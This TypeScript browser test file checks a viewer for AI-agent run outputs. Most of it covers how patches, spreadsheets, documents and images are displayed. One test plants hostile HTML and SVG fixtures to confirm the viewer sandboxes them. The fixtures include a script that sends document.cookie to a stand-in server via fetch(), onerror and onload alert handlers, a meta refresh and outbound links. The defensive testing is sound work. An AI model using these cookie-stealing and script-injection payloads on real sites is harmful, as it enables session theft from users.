import { once } from "node:events";
import { copyFileSync, writeFileSync } from "node:fs";
import { type AddressInfo, createServer } from "node:net";
import { join } from "node:path";
import * as assert from "uvu/assert";
import { OFFICE_PROGRAMS, PNG, writeWithPandoc, writeXlsx } from "../documents/office.ts";
import { newServedProject } from "../support/project.ts";
import { usual } from "../support/scripted-agent.ts";
import { inChromium, sees, tab, taskPath, withViewer } from "./browser.ts";

const { test, open } = inChromium(...OFFICE_PROGRAMS);
const MEMO = "Client's memo (final).docx";
const PATCH = `diff --git "a/caf\\303\\251.txt" "b/caf\\303\\251.txt"
--- "a/caf\\303\\251.txt"
+++ "b/caf\\303\\251.txt"
@@ -7,2 +7,2 @@
 kept
--- a/looks like a header
+++ b/and so does this
diff --git a/old.txt b/new.txt
similarity index 100%
rename from old.txt
rename to new.txt
`;

/** Stands for anywhere else. The hostile files name only this. */
let connections = 0;
const elsewhere = createServer((socket) => socket.destroy()).on("connection", () => connections++);
await once(elsewhere.listen(0, "127.0.0.1").unref(), "listening");
const AWAY = `http://127.0.0.1:${(elsewhere.address() as AddressInfo).port}/`;
const SCRIPT = `<script>document.documentElement.setAttribute("ran", ""); fetch("${AWAY}" + document.cookie)</script>`;
const HTML = `<!doctype html><meta http-equiv="refresh" content="0;url=${AWAY}"><LINK rel="preconnect" href="${AWAY}">
<link rel="stylesheet" href="${AWAY}"><style>@import "${AWAY}"; h1 { color: rgb(1, 2, 3); background: url(${AWAY}) }</style>
<h1>Quarterly sales</h1>${SCRIPT}<img src="${AWAY}" onerror="alert(1)"><img src="/api/runs"><iframe src="${AWAY}"></iframe>
<a href="${AWAY}">follow</a><form action="${AWAY}"><button>send</button></form>`;
const SVG = `<svg xmlns="http://www.w3.org/2000/svg" width="40" height="30" onload="alert(2)">${SCRIPT}
<image href="${AWAY}" width="9" height="9"/><circle cx="20" cy="15" r="9"/></svg>`;

const project = await newServedProject({
  tasks: ["tax/a", "tax/broken", "web/b"],
  settings: { k: 2 },
  files: { "tasks/tax/a/input/scan.dat": PNG },
});
project.agent.script = (call) => {
  const { task, role, label, workspace } = call;
  const deliver = (name, content) => writeFileSync(join(workspace, "output", name), content);
  if (task === "tax/broken") return { exit: 1 };
  if (role === "proposer" && label === "inv1") {
    writeFileSync(join(workspace, "context/harness/stray.bin"), PNG);
    return { reply: "<notes>a picture</notes>" };
  }
  if (role !== "solver") return usual(call);
  if (task === "web/b") {
    for (const [name, text] of Object.entries({ "a.html": HTML, "b.svg": SVG, "c.png": HTML })) deliver(name, text);
    return { reply: "done" };
  }
  deliver("chart.png", Buffer.concat([PNG, Buffer.from(label)]));
  deliver("sums.CSV", `\ufeffname;sum\r\n"a;b\r\nc";${label.length}\r\n${"x;1\r\n".repeat(120)}${label};9\r\n`);
  deliver("changes.patch", PATCH);
  deliver("broken.csv", 'a,b\n"open,1\n');
  for (const name of [MEMO, "book.xlsx"]) copyFileSync(project.path(name), join(workspace, "output", name));
  if (label === "base2") deliver("extra.tsv", "a,b\tc\n1,2\t3\n");
  return { reply: "done" };
};

test.before(async () => {
  await writeWithPandoc(project.path(MEMO), "# Fees\n\n| Item | Fee |\n|---|---|\n| **a \\| b** | 12 |\n");
  await writeXlsx(project.path("book.xlsx"), { Sums: [["Rent", 1200]] });
  await project.run({ run: "r", library: "firm" });
});

async function unfold(page, name) {
  const file = page.locator("details.file", { has: page.locator("> summary", { hasText: name }) }).first();
  if ((await file.getAttribute("open")) === null) await file.locator("> summary").press("Enter");
  return file;
}

async function cellsIn(file, row = "tbody tr") {
  await file.locator(row).first().waitFor();
  return file.locator(row).first().locator("td").allTextContents();
}

test("patches, tables and images are shown as such, and any two rollouts side by side", () =>
  withViewer(project, async (url) => {
    const page = await open(url, taskPath("r", "tax/a", "call?call=base2"));
    const patch = await unfold(page, "changes.patch");
    await sees(patch, "summary", /café\.txtchanged\+1 −1/);
    await sees(patch, '.removed[data-line="8"]', "-- a/looks like a header");
    await sees(patch, "summary", "renamed from old.txt");
    const sums = await unfold(page, "sums.CSV");
    assert.equal(await cellsIn(sums), ["a;b\nc", "5"]);
    await sums.getByRole("button", { name: "Next" }).click();
    await sees(sums, "table", /^namesum.*base29$/);
    assert.equal(await cellsIn(await unfold(page, "extra.tsv")), ["1,2", "3"]);
    assert.equal(await cellsIn(await unfold(page, "book.xlsx")), ["1", "Rent", "1200"]);
    await sees(await unfold(page, "broken.csv"), ".remark", "a quote that is not closed");
    const memo = await unfold(page, MEMO);
    assert.equal(await cellsIn(memo), ["a | b", "12"]);
    const [download] = await Promise.all([page.waitForEvent("download"), memo.getByText("Download").click()]);
    assert.is(download.suggestedFilename(), MEMO);
    await tab(page, "Request");
    await sees(await unfold(page, "scan.dat"), "figcaption", /^\d+ × \d+$/);

    await tab(page, "Candidates");
    await page.getByLabel("Left side").selectOption("parallel/dom2");
    await page.getByLabel("Right side").selectOption("base2");
    await page.reload();
    await sees(page, "summary", "extra.tsvonly in base2");
    await sees(page, "summary", "book.xlsxthe same");
    const compared = await unfold(page, "sums.CSV");
    await compared.getByRole("button", { name: "Differences" }).click();
    await sees(compared, ".removed", "dom2;9");
    await sees(compared, ".added", "base2;9");
    await page.setViewportSize({ width: 390, height: 800 });
    const pictures = (await unfold(page, "chart.png")).locator("figure", { hasText: "×" });
    const [left, right] = [await pictures.nth(0).boundingBox(), await pictures.nth(1).boundingBox()];
    assert.ok(left.x < right.x && left.y < right.y + right.height && right.y < left.y + left.height);
    assert.ok(await page.evaluate("document.documentElement.scrollWidth <= innerWidth"));

    await page.goto(new URL(taskPath("r", "tax/a", "call?call=parallel/inv1/edit"), url).href);
    await sees(page, ".changes summary", "stray.binrefused, and not kept");
    await page.goto(new URL(taskPath("r", "tax/broken", "candidates"), url).href);
    await sees(page, "main p", "no candidate was made");
  }));

test("a model's page and drawing are shown, and run nothing, read no cookie and reach nothing", () =>
  withViewer(project, async (url) => {
    const page = await open(url, "/");
    // Here the policy is meant to be broken, and to hold.
    page.removeAllListeners("console");
    page.removeAllListeners("request");
    const answered = [];
    page.on("response", (response) => response.request().frame().parentFrame() && answered.push(response.url()));
    await page.goto(new URL(taskPath("r", "web/b", "call?call=base1"), url).href);
    const inside = page.frameLocator("iframe");
    const heading = inside.getByText("Quarterly sales");
    await heading.waitFor();
    await inside.getByText("follow").click();
    await inside.getByText("send").click();
    const [, frame] = page.frames();
    const found = await frame.evaluate(`[
      getComputedStyle(document.querySelector("h1")).color,
      document.documentElement.hasAttribute("ran"),
      origin,
      (() => { try { return document.cookie } catch ({ name }) { return name } })(),
    ]`);
    assert.equal(found, ["rgb(1, 2, 3)", false, "null", "SecurityError"]);
    await sees(page, "figcaption", "40 × 30");
    await sees(await unfold(page, "c.png"), "pre", "<h1>Quarterly");

    const source = frame.url();
    assert.equal(answered, [source]);
    // The header alone must hold, in a frame that has no sandbox of its own.
    await page.evaluate(`document.querySelector("iframe").removeAttribute("sandbox")`);
    await frame.goto(source);
    assert.equal(await frame.evaluate(`[origin, document.documentElement.hasAttribute("ran")]`), ["null", false]);
    for (const name of ["a.html", "a.svg", "a.png"]) {
      const response = await page.goto(source.replace("a.html", name));
      assert.equal([response.status(), response.headers()["x-content-type-options"]], [404, "nosniff"], name);
    }
    assert.is(connections, 0);
  }));

test("the library is by domain and can be searched, and shows what its lender has retired", async () => {
  await project.run({ run: "borrower", library: "firm", onlyTasks: "tax/broken" });
  const { stderr } = await project.cli(["library", "retire", "b", "--run", "borrower"]);
  assert.match(stderr, 'web/b: its lesson belongs to run "r"');
  await withViewer(project, async (url) => {
    const page = await open(url, "/runs/borrower/library");
    await sees(page, "section", /^web1 lesson.*from the run r/);
    await page.getByRole("searchbox").fill("WEB A SUM");
    await page.locator("h2", { hasText: "tax" }).waitFor({ state: "detached" });
    await project.using((client) => client.retire("web/b"), { run: "r" });
    await sees(page, ".ruled .status", "retired");
  });
});

test.run();
